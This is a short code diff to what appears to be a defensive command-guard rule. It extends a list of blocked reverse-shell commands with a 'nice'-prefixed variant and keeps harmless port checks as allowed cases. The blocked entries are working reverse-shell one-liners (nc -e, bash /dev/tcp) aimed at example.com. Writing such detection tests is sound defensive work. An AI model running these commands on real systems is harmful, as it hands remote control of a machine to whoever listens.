@@ -46,7 +46,11 @@ export const guard: Gate = {
       on: 'call',
       why: 'This hands a shell on this machine to whoever is at the other end of the connection.',
       instead: 'To see whether a port is open, use `nc -z HOST PORT`.',
-      stops: ['nc -e /bin/sh example.com 4444', 'bash -i >& /dev/tcp/example.com/4444 0>&1'],
+      stops: [
+        'nc -e /bin/sh example.com 4444',
+        'bash -i >& /dev/tcp/example.com/4444 0>&1',
+        'nice bash -i >& /dev/tcp/example.com/4444 0>&1',
+      ],
       passes: ['nc -z example.com 443', 'echo > /dev/tcp/example.com/443'],
       matches: (call) => isOn(call) && opensReverseShell(call),
     }),
